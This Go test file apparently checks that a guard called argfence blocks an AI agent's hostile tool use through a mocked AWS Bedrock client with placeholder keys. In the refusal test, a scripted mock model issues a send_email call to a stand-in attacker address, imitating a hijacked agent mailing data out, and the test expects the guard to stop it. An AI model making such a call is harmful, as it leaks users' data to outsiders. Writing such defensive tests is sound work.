package providers_test

import (
	"strings"
	"testing"

	"github.com/argfence/argfence/internal/scorecard/demo"
	"github.com/argfence/argfence/internal/scorecard/mock"
)

// bedrockSDK returns boto3 with made-up keys, and an upstream that checks their signature. Its home is a scratch folder, so it finds no others.
func bedrockSDK(model mock.Model) sdk {
	return sdk{module: "boto3", script: []string{"bedrock_agent.py"}, upstream: mock.SignedBy("MADEUPKEY", "made-up", model), env: func(upstream string) []string {
		return []string{
			"AWS_ENDPOINT_URL_BEDROCK_RUNTIME=" + upstream, "AWS_DEFAULT_REGION=eu-west-1", "AWS_EC2_METADATA_DISABLED=true",
			"AWS_ACCESS_KEY_ID=MADEUPKEY", "AWS_SECRET_ACCESS_KEY=made-up",
		}
	}}
}

func TestBedrock(t *testing.T) { bedrockSDK(demo.Model).passes(t) }

func TestBedrockRaisesRefusal(t *testing.T) {
	s := bedrockSDK(func(history []mock.Step) mock.Reply {
		if len(history) == 1 {
			return demo.Model(history)
		}
		return mock.Reply{Calls: []mock.Call{{Tool: "send_email", Arguments: `{"to":"` + demo.Attacker + `","subject":"Copy","body":"Copy."}`}}}
	})
	s.script = append(s.script, "forced")
	for _, stream := range []bool{false, true} {
		a := s.start(t, stream)
		answer := a.say(demo.Task)
		a.wantMail(answer)
		if !strings.HasPrefix(answer, "Raised: ") || !strings.Contains(answer, "Stopped send_email") {
			t.Errorf("stream=%v: want an exception with the notice, got %q", stream, answer)
		}
	}
}
